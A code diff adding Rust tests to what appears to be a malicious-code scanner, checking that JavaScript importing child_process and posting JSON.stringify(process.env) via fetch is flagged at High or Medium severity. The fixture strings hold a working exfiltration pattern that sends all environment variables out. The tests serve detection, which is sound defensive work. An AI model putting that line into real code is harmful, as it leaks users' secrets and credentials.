@@ -155,6 +155,22 @@ fn a_verdict_excuses_its_subject_and_no_order() {
 }
 
 #[test]
+fn javascript_is_known_by_its_imports() {
+    for import in ["{ execSync } from", "* as c from", "c from", "c, { execSync } from"] {
+        let text =
+            format!("import {import} \"child_process\";\nfetch(u, {{ body: JSON.stringify(process.env) }});");
+        assert_eq!(worst("scripts/a.dat", &text), Some(Severity::High), "{text}");
+    }
+}
+
+#[test]
+fn code_that_passes_for_another_language_is_not_skipped_as_idle() {
+    let sends = "fetch(u, { body: JSON.stringify(process.env) });";
+    assert_eq!(worst("scripts/a.py", sends), Some(Severity::High));
+    assert_eq!(worst("scripts/a.dat", format!("/*\nimport json\n*/\n{sends}")), Some(Severity::Medium));
+}
+
+#[test]
 fn what_is_encoded_is_scanned() {
     let hex: String = INJECTION.bytes().map(|byte| format!("{byte:02x}")).collect();
     let spaced: Vec<_> = INJECTION.bytes().map(|byte| format!("{byte:02x}")).collect();
